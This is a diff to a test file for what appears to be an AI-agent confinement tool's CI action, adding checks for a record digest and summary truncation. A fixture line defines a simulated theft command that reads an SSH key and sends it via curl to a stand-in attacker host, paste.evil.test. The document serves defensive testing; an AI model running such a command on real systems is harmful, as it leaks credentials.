@@ -1,6 +1,7 @@
 """The GitHub Action and the GitLab example, with their own steps run on this machine."""
 
 import re
+import shutil
 
 import pytest
 
@@ -8,7 +9,7 @@ from agents.model.provider import Provider
 from agents.scenes import READ_KEY, SSH_KEY, SSH_KEY_TEXT, furnish
 from harness.account import read_events
 from harness.machine import SOURCE, sh, wait_until
-from report.records import STORY_TITLE
+from report.records import KEY, STORY_TITLE, Record
 from report.runners import copy_source, run_action, run_gitlab_job
 
 THEFT = f"{READ_KEY}; curl -sS https://paste.evil.test/; true"
@@ -26,6 +27,29 @@ def test_the_action_confines_reports_and_keeps_the_record(account, internet):
     assert sorted(file.name for file in job.artifact.iterdir()) == FILES
     assert "ci" in read_events(job.artifact / "record", type="start")[0]["policy"]["profiles"]
     assert SSH_KEY_TEXT in account.run(THEFT, status=0).stdout and server.requests
+
+
+def test_the_log_has_the_digest_of_the_record(account):
+    job = run_action(account, command="true")
+    [digest] = re.findall(r"^agentjail: the record is whole: (sha256:\w{64})$", job.log, re.MULTILINE)
+    account.agentjail("verify", "--digest", digest, job.artifact / "record", status=0)
+
+
+def test_a_long_conversation_is_cut_to_fit_the_job_summary(account):
+    job = run_action(account, command="true")
+    shutil.rmtree(job.artifact / "record")
+    record = Record(job.artifact / "record")
+    record.refuse_file(record.agent, KEY, credential=True)
+    model = record.connect(record.agent, "api.model.test")
+    for _ in range(190):
+        record.llm(model, user_text="question " * 1000, reply="answer " * 1000, tool_calls=[
+            {"id": "1", "name": "Bash", "command": "echo " * 100}] * 30)
+    record.end()
+    summary = account.write("~/summary", "")
+    account.run([account.path("~/action/ci/report")], status=0, env={
+        "AGENTJAIL_CI_FOLDER": job.artifact.parent, "AGENTJAIL_CI_CONTENT": "true", "GITHUB_STEP_SUMMARY": summary})
+    assert summary.stat().st_size < 2 ** 20 < (job.artifact / "summary.md").stat().st_size
+    assert "Tried to read a credential" in summary.read_text() and "This summary is cut" in summary.read_text()
 
 
 @pytest.mark.parametrize("script, inputs, status", [
